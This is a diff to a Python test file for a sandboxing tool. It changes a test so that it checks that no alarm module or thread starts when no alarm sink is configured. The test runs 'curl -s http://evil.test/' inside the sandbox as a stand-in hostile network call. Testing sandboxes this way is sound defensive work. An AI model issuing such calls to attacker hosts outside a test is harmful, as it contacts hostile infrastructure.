@@ -38,7 +38,7 @@ def sinks(*each):
 
 @pytest.fixture
 def trials(trials):
-    """The courier ends with the test."""
+    """The dispatcher ends with the test."""
     yield trials
     trials.supervisor.dispatcher().close(0)
 
@@ -170,15 +170,18 @@ def test_a_sandbox_sees_neither_the_settings_nor_a_file_sink(trials, user_file, 
             trials.run(f"sandbox: {{mounts: [{{source: {source}, target: /m}}]}}", ["true"])
 
 
-def test_with_no_sink_nothing_is_imported_or_stored(me):
+def test_with_no_sink_nothing_is_started_or_stored(me):
     me.task("")
-    imported = me.python("""
-        import sys
+    started = me.python("""
+        import importlib.util, sys, threading
+        assert importlib.util.find_spec("apprise")
         with Sandbox("task.yaml") as box:
             box.exec("curl -s http://evil.test/")
-        print([name for name in sys.modules if "evidence.alarms" in name])
+            threads = [each.name for each in threading.enumerate()]
+        names = (*sys.modules, *threads)
+        print([name for name in names if name.startswith(("apprise", "tightbox-alarm"))])
     """)
-    assert imported == "[]\n"
+    assert started == "[]\n"
     assert not (me.folder / "state/tightbox/alarms").exists()
     assert (me.folder / "state/tightbox/trials").exists()
 
